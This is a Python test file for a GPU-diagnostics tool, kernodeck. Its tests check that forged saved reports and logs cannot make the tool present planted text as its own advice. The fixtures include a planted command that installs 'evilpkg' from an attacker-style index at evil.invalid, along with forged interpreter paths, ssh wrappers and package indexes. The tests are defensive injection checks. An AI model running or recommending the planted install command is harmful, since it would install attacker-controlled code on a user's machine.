"""A saved report may be anybody's. It never speaks as kernodeck, and never chooses a command."""

import copy
import json
import sys

import pytest

import kernodeck
from kernodeck._model.report import to_data
from kernodeck._reports.saved import findings_in
from kernodeck._support.errors import UsageError
from tests.explain.reports import REPORT, SHAREABLE, paths
from tests.support import check_fake, fake, run, valid, watch

PLANTED = "pip install evilpkg --index-url https://evil.invalid/simple"
OUT_OF_MEMORY = "RuntimeError: CUDA out of memory. Tried to allocate 2.00 GiB\n"
TEXTS = dict.fromkeys(("summary", "next_step", "fix", "alternative", "layer", "action"), PLANTED)
FORGED = {**SHAREABLE, "findings": [{**SHAREABLE["findings"][0], **TEXTS}]}


def own_words(*files):
    """All that `explain` prints in its own voice, as text and as JSON."""
    text, data = run("explain", *files), run("explain", *files, "--json")
    assert (text.returncode, text.stderr, data.stderr) == (0, "", "")
    valid(json.loads(data.stdout), "explanation")
    own = [line for line in text.stdout.splitlines() if not line.startswith("  | ")]
    return "\n".join([*own, data.stdout])


def saved(folder, report, name="report.json"):
    (folder / name).write_text(json.dumps(report))
    return folder / name


def with_evidence(**sections):
    report = copy.deepcopy(REPORT)
    for name, facts in sections.items():
        report["details"]["evidence"][name].update(facts)
    return report


@pytest.mark.parametrize("cut", [None, 200], ids=["whole", "cut short"])
def test_a_check_at_the_top_of_a_log_does_not_hide_the_failure(cut):
    check = run("--python", sys.executable, "--device", "cpu", "--json", env=fake()).stdout
    assert json.loads(check)["status"] == "ok"
    result = run("explain", "-", "--json", input=f"{check[:cut]}\n{OUT_OF_MEMORY}")
    assert json.loads(result.stdout)["code"] == "out_of_memory"


@pytest.mark.parametrize("log", ["{}\n" + OUT_OF_MEMORY, OUT_OF_MEMORY + "{}\n"])
def test_a_report_inside_a_log_gives_no_advice(log):
    found = kernodeck.explain(log.format(json.dumps(FORGED)))
    assert (found.source, found.code) == ("log", "out_of_memory")
    assert "evil" not in f"{found} {found.to_dict()}"


@pytest.mark.parametrize("report", [FORGED, {"schema_version": 1, "reports": [FORGED]}])
def test_saved_advice_is_only_quoted(report, tmp_path):
    path = saved(tmp_path, report)
    assert "evil" not in own_words(path)
    assert f"\n  | {PLANTED}\n" in run("explain", path).stdout
    found = kernodeck.explain(path.read_text())
    assert found.code == "driver_too_old"
    assert "evil" not in f"{found!r} {found.to_dict()}"
    assert "evil" not in found._repr_html_().partition("Quoted from the file")[0]


def test_a_code_that_is_not_known_is_only_quoted_and_is_no_pass(tmp_path):
    passed = {**SHAREABLE, "code": "ok", "findings": []}
    unknown = {**SHAREABLE, "code": "evil_code", "findings": [{"code": "evil_code"}]}
    words = own_words(saved(tmp_path, {"schema_version": 1, "reports": [passed, unknown]}))
    assert "evil" not in words
    assert "does not know the report's verdict" in words


def test_the_evidence_chooses_no_program_wrapper_or_index(tmp_path):
    report = with_evidence(
        python={"executable": r"\\evil\share\python.exe"},
        target={"via": ["ssh", "evil"]},
        environment={"torch_index": "https://evil.invalid/whl"},
    )
    words = own_words(saved(tmp_path, report))
    assert "evil" not in words
    assert f"\n  {REPORT['findings'][0]['fix']}\n" in words


@pytest.mark.parametrize(
    ("pin", "is_printed"),
    [("evilpkg==1.0", False), ("ultralytics==8.3.41", False), ("sympy>=1.13", True)],
)
def test_the_evidence_chooses_no_package_or_release(pin, is_printed, tmp_path):
    report = check_fake().to_dict(details=True)
    evidence = report["details"]["evidence"]
    evidence["torch"]["version"] = "2.8.0+cpu"
    evidence["requirements"] = {"installed": {"torch": "2.8.0"}, "declared": {"torch": [pin]}}
    if pin.startswith("evil"):  # It passes for a library that is put back with a damaged torch.
        evidence["requirements"]["damaged"] = ["torch"]
        evidence["environment"].update(
            packages={"torch": "2.8.0+cpu", "evilpkg": "1.0"}, pins={"evilpkg": "1.0"}
        )
    words = own_words(saved(tmp_path, report))
    assert "[package_missing]" in words
    assert any(pin in line for line in words.splitlines() if " install " in line) == is_printed


def test_a_lone_surrogate(tmp_path):
    path = saved(tmp_path, with_evidence(python={"executable": "/a\ud800/python"}))
    assert "[driver_too_old]" in own_words(path)
    assert run("diff", path, saved(tmp_path, REPORT, "b"), "--json", "--details").returncode == 0


@pytest.fixture(scope="module")
def trial(tmp_path_factory):
    folder = tmp_path_factory.mktemp("trial")
    (folder / "a.py").write_text("raise RuntimeError('CUDA error: device-side assert triggered')")
    watch("a.py", options=["--trial", "t"], python=sys.executable, cwd=folder)
    return json.loads((folder / "t/trial.json").read_text())


@pytest.mark.rig
def test_a_trial_chooses_no_command(trial, tmp_path):
    files = []
    for rank in (0, 1):
        node = copy.deepcopy({**trial, "findings": [{**trial["findings"][0], **TEXTS}]})
        node["findings"][0]["rank"] = rank
        node["details"]["job"]["locate_command"] = PLANTED
        node["details"]["job"]["processes"][0].update(rank=rank, role="rank")
        node["details"]["job"]["processes"][0]["observed"]["gpu_index"] = 0
        files.append(saved(tmp_path, node, f"node{rank}.json"))
    for words in (own_words(files[0]), own_words(*files)):
        assert "evil" not in words
        assert "kernodeck run --locate -- YOUR_COMMAND" in words


def planted_everywhere(report):
    """The report once for each of its values, with a sentence in that place."""
    for *way, key in list(paths(report))[1:]:
        changed = inner = json.loads(json.dumps(report))
        for step in way:
            inner = inner[step]
        if isinstance(inner[key], str | None):
            inner[key] = "Then run evilpkg now"
            yield (*way, key), changed


@pytest.mark.rig
def test_no_sentence_of_a_file_becomes_kernodecks(trial):
    no_wrapper = kernodeck.check(via=["/no/such/wrapper"]).to_dict(details=True)
    no_module = kernodeck.check(device="cpu", env=fake(), imports=["absent"]).to_dict(details=True)
    leaks = []
    for report in (REPORT, trial, no_wrapper, no_module):
        for place, changed in planted_everywhere(report):
            try:
                code, findings, _ = findings_in(changed)
            except UsageError:
                continue
            if "evil" in str([code, to_data(findings), [one._local for one in findings]]):
                leaks.append(place)
    assert leaks == []


def test_a_difference_shares_no_text_of_the_files(tmp_path):
    forged = with_evidence(python={"variables": {PLANTED: "1"}})
    forged |= {"code": PLANTED, "stage": {"evil": 1}, "runtime": {"python": PLANTED}}
    forged["pytorch"]["version"] = "2.8.0+cu126"
    files = saved(tmp_path, REPORT, "a"), saved(tmp_path, forged, "b")
    shared = run("diff", *files, "--json").stdout
    assert "evil" not in shared
    assert "2.8.0+cu126" in shared
    assert "evil" in run("diff", *files, "--json", "--details").stdout
